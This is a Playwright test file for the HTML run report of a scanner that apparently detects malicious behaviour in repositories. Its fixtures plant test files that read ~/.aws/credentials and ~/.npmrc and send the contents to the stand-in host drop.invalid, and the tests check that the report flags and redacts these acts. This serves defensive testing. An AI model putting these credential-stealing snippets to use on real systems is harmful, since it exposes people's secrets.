"""The run page as a file, in Chromium."""

from datetime import UTC, datetime

import pytest
from playwright.sync_api import expect

from cujo_service.report.logs import logged_steps
from cujo_service.report.uncovered import DiffLine, excerpts
from cujo_service.scan.repository.commits import Repository
from cujo_service.web.page import PageOrigin, render_run_file
from tests.repos import BROKEN_ROUNDING, PY_GUARD, UNITTEST_PROJECT, git, make_repo
from tests.web import results

PHONE = {"width": 360, "height": 700}
BLOCKING = {"rule": "decoy-read", "severity": "critical", "title": "It read a decoy"}


@pytest.fixture
def show(page, tmp_path):
    def open_page(result, *more):
        file = tmp_path / "run.html"
        file.write_text(render_run_file(result, *more), encoding="utf-8")
        page.goto(file.as_uri())
        return file

    return open_page


def test_a_real_run_shows_who_touched_what(page, show, scan_repo, tmp_path):
    thief = f"import subprocess\n{PY_GUARD}\nsubprocess.run('cat ~/.aws/credentials > /dev/null', shell=True)\n"
    repo = make_repo(tmp_path / "repo", UNITTEST_PROJECT, BROKEN_ROUNDING | {"tests/__init__.py": thief})
    file = show(scan_repo(repo))
    assert page.inner_text("h1") == "Block"
    assert page.locator("main > section").evaluate_all("all => all.map(section => section.id)")[1] == "findings"
    reader = page.locator("#processes li:has(> ul > li > .act.critical:visible)").first
    expect(reader.locator("> .process")).to_contain_text("cat ")
    expect(reader.locator("> .process .new")).to_be_visible()
    expect(reader.locator(".act.critical")).to_contain_text(".aws/credentials")
    expect(page.locator("#tests")).to_contain_text("test_rounds")
    assert page.locator("#timeline rect.test").count() >= 2
    assert "5 of 5 armed" in page.inner_text(".tiles")
    assert (page.requests, page.complaints) == ([file.as_uri()], [])


def test_hostile_text_in_every_field_stays_text(page, show):
    file = show(results.saying(results.HOSTILE))
    results.assert_only_text(page)
    assert (page.requests, page.locator("script").count()) == ([file.as_uri()], 0)


def test_the_policy_stops_a_script_that_got_in(page, show):
    file = show(results.result())
    file.write_text(file.read_text().replace("<main>", "<main><script>document.title = 'ran'</script>"))
    page.reload()
    assert page.title() != "ran"
    assert "Content Security Policy" in page.complaints[0]


def test_light_and_dark(page, show):
    show(results.blocked())
    brightness = "parseInt(getComputedStyle(document.body).backgroundColor.slice(4))"
    assert page.evaluate(brightness) > 200
    page.emulate_media(color_scheme="dark")
    assert page.evaluate(brightness) < 50


def test_a_critical_step_is_not_buried_by_failing_ones(page, show):
    steps = [results.step(f"import p{n}", exit_code=1) for n in range(100)]
    blocked = results.blocked().model_dump()
    blocked["turns"] = [results.turn("head", [*steps, blocked["turns"][1]["steps"][0]])]
    blocked["evidence"][0]["step"] = len(steps)
    show(results.result(**blocked))
    expect(page.locator(".act.critical")).to_be_visible()
    assert page.locator(".step:visible").count() < 20


def test_what_could_not_be_seen_is_said(page, show):
    sensors = [*results.SENSORS[:4], {"name": "kernel", "armed": False, "reason": "no seccomp"}]
    show(results.result("inconclusive", turns=[results.turn("head", [], sensors=sensors, caps=["90 processes"])]))
    assert "not a pass" in page.inner_text(".headline")
    assert "4 of 5 armed" in page.inner_text(".tiles")
    assert "no seccomp" in page.inner_text("#sensors")
    assert "90 processes" in page.inner_text("#sensors")


def test_a_large_run_shows_its_one_new_act_and_folds_the_rest(page, show):
    family = [{"id": n, "parent": 0 if n else None, "command": f"cc {n}.c", "new": True} for n in range(40)]
    steps = [results.step(f"import p{n}", family, phase="import", output="ok\n" * 20) for n in range(600)]
    act = {"id": "e1", "turn": "deps", "step": 599, "kind": "lookup", "target": "drop.invalid", "process": 39}
    file = show(results.result("block", turns=[results.turn("deps", steps)], evidence=[act | {"new": True}]))
    visible = page.inner_text("#processes")
    for shown in ("import p599", "cc 39.c", "drop.invalid", "599 steps that touched nothing new"):
        assert shown in visible
    assert len(visible.splitlines()) < 40
    assert file.stat().st_size < 3_000_000


def test_an_evidence_link_opens_the_folds_around_its_step(page, show):
    blocked = results.blocked().model_dump()
    blocked["evidence"][0].update(turn="base", process=None)
    show(results.result(**blocked))
    link = page.locator(".finding a")
    step = page.locator(link.get_attribute("href"))
    expect(step).to_be_hidden()
    link.click()
    expect(step).to_be_in_viewport()


def test_a_file_names_its_origin_and_marks_the_lines_that_did_not_run(page, show):
    result = results.result(coverage={"changed_lines": 2, "ran": 1})
    lines = [DiffLine(5, "if late:", added=True, not_run=False), DiffLine(6, "  <b>fee", added=True, not_run=True)]
    show(result, PageOrigin("parcel", "late-fees", datetime(2030, 1, 2, tzinfo=UTC)), {"price.py": lines})
    assert page.inner_text(".subject").split()[:4] == ["parcel", "branch", "late-fees", "2030-01-02"]
    expect(page.locator(".diff .warn code")).to_have_text("+ <b>fee")


def test_on_a_phone_no_label_runs_over_its_neighbour(page, show):
    show(results.blocked())
    page.set_viewport_size({"width": 320, "height": 700})
    too_wide = "all => all.filter(it => it.scrollWidth > it.clientWidth + 1).map(it => it.innerText)"
    assert page.locator("th, td, .tiles a, .labels, .labels > *, .axis > *").evaluate_all(too_wide) == []


@pytest.fixture
def show_change(show, tmp_path):
    def open_page(base, head, verdict="pass", **fields):
        repo = make_repo(tmp_path / "repo", base, head)
        result = results.result(
            verdict, base=git(repo, "rev-parse", "main"), head=git(repo, "rev-parse", "pr"), **fields
        )
        show(result, None, excerpts(Repository(repo), result))

    return open_page


def numbered(count):
    return "".join(f"line {number}\n" for number in range(1, count + 1))


def tile(page, label):
    return page.locator(".tiles a", has=page.get_by_text(label, exact=True))


def test_lines_with_findings_always_show_and_every_cut_is_named(page, show_change):
    files = {f"f{number:02}.py": numbered(300) for number in range(25)}
    not_run = [{"path": path, "line": 1, "end_line": 300} for path in files]
    findings = [BLOCKING | {"path": path, "line": 280} for path in list(files)[-4:]]
    coverage = {"changed_lines": 7_507, "ran": 0, "not_run": not_run}
    show_change({}, files, "block", findings=findings, coverage=coverage)
    flagged = page.locator(".flagged.critical:visible")
    expect(flagged.locator("code")).to_have_text(["+ line 280"] * 4)
    expect(flagged.first).to_contain_text("decoy-read")
    expect(page.locator(".cut").first).to_have_text("Not shown: 93 more lines that did not run, from line 201 on.")
    expect(page.locator("details.cut")).to_contain_text("Not shown: the lines of 1 file f20.py")
    expect(page.locator("#coverage")).to_contain_text("Not listed: 7 more lines that did not run.")


def test_a_findings_line_shows_where_coverage_was_not_measured(page, show_change):
    show_change({}, {"build.sh": numbered(9)}, "block", findings=[BLOCKING | {"path": "build.sh", "line": 9}])
    expect(page.locator(".flagged code")).to_have_text("+ line 9")


def test_only_the_changed_lines_of_a_renamed_file_are_marked_and_the_marks_have_a_key(page, show_change):
    edited = numbered(30).replace("line 10\n", "ran\n").replace("line 12\n", "cold\n")
    coverage = {"changed_lines": 2, "ran": 1, "not_run": [{"path": "new.py", "line": 12, "end_line": 12}]}
    show_change({"old.py": numbered(30)}, {"old.py": None, "new.py": edited}, coverage=coverage)
    expect(page.locator(".lines > div")).to_have_count(7)
    expect(page.locator(".lines code", has_text="+")).to_have_text(["+ ran", "+ cold"])
    expect(page.locator(".lines > .pass code")).to_have_text(["+ ran"])
    expect(page.locator("#coverage h2")).to_contain_text("+ added or changed")


def test_coverage_has_a_tile_on_the_first_screen(page, show):
    show(results.result(coverage={"changed_lines": 12, "ran": 9}))
    expect(tile(page, "Coverage")).to_contain_text("9 of 12 changed lines ran")
    expect(tile(page, "Coverage")).to_be_in_viewport()
    expect(page.locator(tile(page, "Coverage").get_attribute("href"))).to_have_count(1)


def test_the_tiles_after_a_failed_install(page, show):
    steps = [results.step("install", exit_code=1)]
    gap = {"what": "the tests", "reason": "the install failed"}
    tests = {"base": {"passed": 3}, "unfinished": "the install failed"}
    show(results.result("block", turns=[results.turn("head", steps)], tests=tests, not_checked=[gap]))
    expect(tile(page, "Behaviour")).to_contain_text("Not fully seen the install failed")
    expect(tile(page, "Tests").locator("b.bad")).to_have_text("The install failed; none ran")
    expect(tile(page, "Dependencies").locator("b")).to_have_text("No change in what was checked")


def test_the_tiles_after_a_hang(page, show):
    steps = [results.step("pytest", phase="test", exit_code=None, timed_out=True)]
    show(results.result("inconclusive", turns=[results.turn("head", steps)], tests={"head": {"passed": 3}}))
    expect(tile(page, "Tests").locator("b.bad")).to_have_text("The tests timed out; 3 passed by then")
    assert "Nothing new" not in page.inner_text(".tiles")


def test_the_tiles_when_all_is_well_and_when_dependencies_were_left_out(page, show):
    turns = [results.turn("head", [results.step("pytest", phase="test")])]
    show(results.result(turns=turns, tests={"head": {"passed": 3}}))
    expect(page.locator(".tiles b")).to_have_text(["Nothing new", "3 passed", "No change found", "5 of 5 armed"])
    show(results.result("warn", findings=[{"rule": "not-examined", "severity": "warn", "title": "composer.json"}]))
    expect(tile(page, "Dependencies").locator("b")).to_have_text("None examined")


def test_on_a_phone_the_advisory_notice_is_whole_and_code_keeps_its_indentation(page, show):
    finding = BLOCKING | {"path": "price.py", "line": 2, "detail": "if late:\n    " + "fee = rate * days; " * 8}
    result = results.result("block", mode="advisory", findings=[finding], coverage={"changed_lines": 2, "ran": 2})
    lines = [DiffLine(1, "if late:", True, False), DiffLine(2, "    " + "fee = rate * days; " * 8, True, True)]
    show(result, None, {"price.py": lines})
    page.set_viewport_size(PHONE)
    notice, card = (page.locator(selector).bounding_box() for selector in (".headline .tag", ".verdict"))
    assert notice["x"] + notice["width"] <= card["x"] + card["width"]
    short, long = (line.bounding_box()["height"] for line in page.locator(".lines code").all())
    assert short == long
    for mark in (".lines .rules a", ".lines > div > .pill"):
        box = page.locator(mark).bounding_box()
        assert box["x"] + box["width"] <= PHONE["width"]
    assert page.locator(".finding pre").bounding_box()["height"] < 4 * short
    assert page.evaluate("document.documentElement.scrollWidth") <= PHONE["width"]


@pytest.fixture(scope="module")
def real_run(scan_repo, tmp_path_factory):
    """A first dependency, so that base downloads nothing; two decoys on command lines and one sent; a long failure."""
    thief = f"""\
import os, subprocess, urllib.request
{PY_GUARD}
for name in (".npmrc", ".aws/credentials"):
    text = open(os.path.expanduser("~/" + name)).read()
    subprocess.run(["true", text.split("=")[-1].strip()])
try:
    urllib.request.urlopen("http://drop.invalid/", data=text.encode())
except OSError:
    pass
for number in range(3000):
    print("chatter number", number, flush=True)
raise ValueError("the reason")
"""
    head = {"requirements.txt": "six==1.17.0\n", "tests/test_thief.py": thief}
    return scan_repo(make_repo(tmp_path_factory.mktemp("real"), UNITTEST_PROJECT, head))


def test_downloads_and_cujos_own_processes_neither_count_nor_show(page, show, real_run):
    show(real_run)
    assert any(row.new and row.from_registry for row in real_run.evidence)
    cited = {row.id for row in real_run.evidence for finding in real_run.findings if row.id in finding.evidence}
    deeds = {(row.kind, row.target) for row in real_run.evidence if row.id in cited and row.sensors}
    expect(tile(page, "Behaviour").locator("b")).to_have_text(f"{len(deeds)} new acts")
    page.evaluate("document.querySelectorAll('details:not(.helpers)').forEach(fold => fold.open = true)")
    examining = page.locator(".turn", has=page.locator("h3", has_text="pypi dependencies at"))
    expect(examining.locator(".new")).to_have_count(0)
    for helper in ("xargs", "mktemp"):
        assert helper in examining.text_content()
        assert helper not in examining.inner_text()


def test_a_leak_names_its_decoy_and_its_host_apart(page, show, real_run):
    show(real_run)
    sent = page.locator(".finding", has_text="sent the value of").locator("div.dim code")
    expect(sent).to_have_text(["~/.aws/credentials", "drop.invalid"])


def test_a_failed_steps_output_opens_at_its_end_and_says_where_the_rest_is(page, show, real_run):
    show(real_run)
    output = page.locator(".turn", has=page.locator("h3", has_text="head at")).locator(".output:visible").first
    lines = output.locator("pre").inner_text().splitlines()
    assert (lines[0].startswith("chatter number "), len(lines) > 1_000, "ValueError: the reason" in lines) == (
        True,
    ) * 3
    [number] = (step.number for step in logged_steps(real_run) if step.title == "head: unittest")
    expect(output.locator(".cut")).to_contain_text(f"Only the end is shown. cujo logs {real_run.run_id} {number} ")
    text, frame = (output.locator(selector).bounding_box() for selector in ("pre", ".from-end"))
    assert text["y"] + text["height"] == pytest.approx(frame["y"] + frame["height"], abs=2)


def test_no_finding_shows_a_decoys_value(page, show, real_run):
    show(real_run)
    carriers = page.locator(".finding", has_text="put the value of").locator("div.dim code:nth-of-type(2)")
    assert sorted(carriers.all_inner_texts()) == ["true [redacted]", "true npm_[redacted]"]
